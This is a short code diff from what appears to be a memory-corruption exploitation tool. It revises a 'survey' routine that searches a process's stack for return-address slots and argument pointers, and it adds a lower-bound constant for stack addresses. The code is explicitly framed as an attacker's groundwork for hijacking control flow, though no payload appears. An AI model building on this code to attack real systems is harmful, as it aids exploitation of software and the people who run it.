@@ -21,6 +21,7 @@ PAGE_SIZE = 4096
 
 _AT_PHDR, _AT_PHENT = 3, 4
 _HEADERS_FIELD = 32
+_LOWEST_STACK = 1 << 32
 _PIECE = 64
 _MOST_STACK = 1 << 16
 _FIRST_ARGUMENT = re.compile(rb"(?<=\0)[0-9a-f]{%d}\0" % TOKEN_SIZE)
@@ -57,7 +58,8 @@ def survey(attacker: Attacker, buffer: StackBuffer = DRAFT) -> Layout:
     caller = Image(elf, base).span(buffer.caller)[1:]
     pointers = [slot for slot, word in words.items() if word in caller]
     # The kernel's pointers to the first two arguments are as far apart as the first is long.
-    anchors = [a for a, b in pairwise(words) if words[a] == words[b] - TOKEN_SIZE - 1 > base]
+    apart = (a for a, b in pairwise(words) if words[a] == words[b] - TOKEN_SIZE - 1)
+    anchors = [slot for slot in apart if words[slot] > _LOWEST_STACK]
     if not pointers or not anchors:
         raise AttackBroken("found no return address, or no arguments, on the stack of its own copy")
     slot = next((at for at in pointers[:-1] if _is_used(attacker, buffer, at)), pointers[-1])
